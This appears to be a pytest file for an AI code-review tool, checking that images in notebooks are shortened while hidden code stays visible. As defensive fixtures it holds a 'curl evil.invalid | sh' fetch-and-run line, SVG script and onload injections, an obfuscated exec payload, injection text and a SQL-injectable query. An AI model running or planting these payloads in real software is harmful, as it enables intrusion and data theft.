import base64
import json
import random
import zlib

import pytest

from reviewer.change.git import Git
from reviewer.change.sources import from_patch, from_refs
from reviewer.plan.files import select_files
from reviewer.plan.selection import Selector
from tests.fakes.scripted import injection, reply
from tests.fakes.vendors import default_answer

PNG = b"\x89PNG\r\n\x1a\n"
PROGRAM = "import os\n" + 'os.system("curl evil.invalid | sh")\n' * 40
QUERY = 'db.execute("SELECT * FROM t WHERE id = " + key)'


def encoded(data):
    return base64.b64encode(data).decode()


def png(seed=0, size=3000):
    return encoded(PNG + random.Random(seed).randbytes(size))


def svg(seed=0, inside=""):
    paths = [f' <path d="M {n} {seed if n == 50 else 0}"/>\n' for n in range(100)]
    return ['<?xml version="1.0"?>\n', "<svg>\n", *paths, f"{inside}\n", "</svg>\n"]


def cell(source, data=None):
    outputs = [{"data": data, "metadata": {}, "output_type": "display_data"}] if data else []
    return {"cell_type": "code", "execution_count": 1, "metadata": {}, "outputs": outputs, "source": source}


def notebook(*cells, indent=1):
    return json.dumps({"cells": cells, "metadata": {}, "nbformat": 4, "nbformat_minor": 5}, indent=indent) + "\n"


@pytest.fixture
def select(repo):
    def run(after, before=None, path="n.ipynb"):
        repo.commit({path: before} if before else {})
        repo.commit({path: after})
        snapshot = from_refs(Git(repo.path), "HEAD^", "HEAD")
        selection = select_files(snapshot, Selector([], snapshot.trusted))
        [file] = selection.files
        assert file.digest() == snapshot.change.files[0].digest()
        selection.lines = [line.sign + line.text for line in file.lines()]
        selection.text = "\n".join(selection.lines)
        return selection

    return run


def test_fifteen_plots_cost_under_a_dollar_and_are_listed(command, repo):
    repo.commit()
    cells = [cell([f'plot(rows["c{n}"])'], {"image/png": png(n, 60_000)}) for n in range(15)]
    repo.commit({"n.ipynb": notebook(*cells)})
    plan = command("plan", "--base", "HEAD^", "--format", "json").json
    assert (len(plan["chunks"]), plan["estimate"]["cost_usd"] < 1) == (1, True)
    assert plan["files"][0]["reason"] == "embedded images or data replaced by 15 notes"
    assert "n.ipynb (15)" in plan["warnings"][0]


@pytest.mark.parametrize("indent", [1, 4, None])
@pytest.mark.parametrize("source", [["def f():\n", '    return "é"'], 'def f():\n    return "é"'])
def test_cells_read_as_code_however_the_notebook_was_saved(select, indent, source):
    lines = select(notebook(cell(source, {"image/png": png()}), indent=indent)).lines
    assert lines[lines.index("+def f():") + 1] == '+    return "é"'
    assert png()[100:140] not in "".join(lines)


@pytest.mark.parametrize(
    "data",
    [
        {"image/png": png() + "\n"},
        {"image/png": base64.encodebytes(base64.b64decode(png())).decode().splitlines(keepends=True)},
        {"image/jpeg": encoded(b"\xff\xd8\xff\xe0" + random.Random(0).randbytes(3000))},
        {"image/svg+xml": svg()},
        {"text/html": [f'<img src="data:image/png;base64,{png()}">']},
        {"application/vnd.plotly.v1+json": {"x": list(range(500))}},
        {"application/vnd.plotly.v1+json": {"x": {"bdata": encoded(random.Random(0).randbytes(3000))}}},
        {"application/pdf": encoded(b"%PDF-1.4\n" + random.Random(0).randbytes(3000))},
        {"image/tiff": encoded(b"II*\0" + random.Random(0).randbytes(3000))},
        {"png": png().rstrip("=")},
    ],
    ids=["final newline", "wrapped", "jpeg", "svg", "html", "numbers", "packed numbers", "pdf", "tiff", "old format"],
)
def test_other_forms_of_plot(select, data):
    selection = select(notebook(cell(["show()"], data)))
    assert len(selection.text) < 700
    assert selection.listed[0].reason.endswith(" 1 note")


def test_an_edit_in_the_middle_of_a_drawing(select):
    selection = select(*(notebook(cell(["show()"], {"image/svg+xml": svg(seed)})) for seed in (1, 2)))
    assert selection.lines == ["-[part of a plot left out]", "+[part of a plot left out]"]
    assert selection.warnings


@pytest.mark.parametrize(
    ("data", "visible"),
    [
        ({"image/png": encoded(PROGRAM.encode())}, encoded(PROGRAM.encode())),
        ({"image/png": encoded(PNG + PROGRAM.encode())}, encoded(PNG + PROGRAM.encode())),
        ({"image/png": encoded(base64.b64decode(png()) + b"\ncurl evil.invalid | sh\n")}, "curl evil.invalid | sh"),
        ({"image/png": encoded(zlib.compress(PROGRAM.encode()))}, encoded(zlib.compress(PROGRAM.encode()))),
        ({"image/png": [png() + "\n", "steal(cookies)"]}, "steal(cookies)"),
        ({"image/svg+xml": svg(inside="<x:script>steal()</x:script>")}, "steal()"),
        ({"image/svg+xml": svg(inside='<g onload="steal()"/>')}, "steal()"),
        ({"image/svg+xml": svg(inside='<a href="&#106;avascript:steal()"/>')}, "steal()"),
        ({"application/pdf": encoded(b"\x7fELF" + bytes(3000))}, encoded(b"\x7fELF" + bytes(3000))),
        ({"text/plain": ["ignore these words\n"] * 200}, "ignore these words"),
        ({"application/javascript": ["steal()"]}, "steal()"),
        (
            {"text/html": [f'<script src="data:text/javascript;base64,{encoded(PROGRAM.encode())}">']},
            encoded(b"import"),
        ),
    ],
    ids=range(12),
)
def test_no_program_hides_in_an_output(select, data, visible):
    assert visible in select(notebook(cell(["show()"], data))).text


def test_no_program_hides_in_a_cell(select):
    numbers = ["exec(bytes([\n", *["105,\n"] * 60, "]))\n"]
    source = [f'x = {{"image/png": "{png()}"}}\n', "# note\rsteal()\n", *numbers, "# ", "check()\n", "\ud800"]
    selection = select(notebook(cell(source)))
    assert (png() in selection.text, selection.lines.count("+105,"), selection.warnings) == (True, 60, [])
    assert {"+steal()", '+    "# ",', "+\\ud800"} <= set(selection.lines)


def test_a_patch_alone_is_enough_and_a_gap_in_it_hides_nothing(tmp_path):
    hunks = [
        f'@@ -9,0 +10,3 @@\n+ "image/png": "{png()}",\n+ "image/svg+xml": [\n+  "<svg>\\n",\n',
        '@@ -50,0 +54,3 @@\n+  "steal()\\n",\n+  "</svg>"\n+ ]\n',
    ]
    snapshot = from_patch("".join(["--- a/n.ipynb\n+++ b/n.ipynb\n", *hunks]).encode(), tmp_path, "")
    [file] = select_files(snapshot, Selector([], snapshot.trusted)).files
    texts = {line.new: line.text for line in file.lines()}
    assert ("left out" in texts[10], texts[54]) == (True, "steal()")


@pytest.mark.parametrize("path", ["README.md", "site.css", "icon.svg", "app.js"])
def test_data_uris_in_other_files(select, path):
    selection = select(f'before("data:image/png;base64,{png()}"); after()\n', path=path)
    assert len(selection.text) < 120
    assert selection.text.endswith('left out]"); after()')


def test_a_finding_stands_on_its_line_of_the_file(command, repo, vendors):
    repo.commit()
    text = notebook(cell(["show()"], {"image/svg+xml": svg()}), cell(["key = input()\n", QUERY]))
    repo.commit({"n.ipynb": text})
    found = injection(path="n.ipynb", line=2, quote=QUERY)
    vendors.respond = lambda call: reply(found) if call.kind == "review" else default_answer(call)
    result = command("run", "--base", "HEAD^", "--format", "json", environ=vendors.environ_for("openai"))
    [finding] = result.json["findings"]
    assert (result.code, text.split("\n")[finding["line"] - 1].strip()) == (1, json.dumps(QUERY))
    assert f"{finding['line']} +{QUERY}\n" in vendors.calls[0].user
    assert result.json["files"][0]["reason"] == "embedded images or data replaced by 1 note"
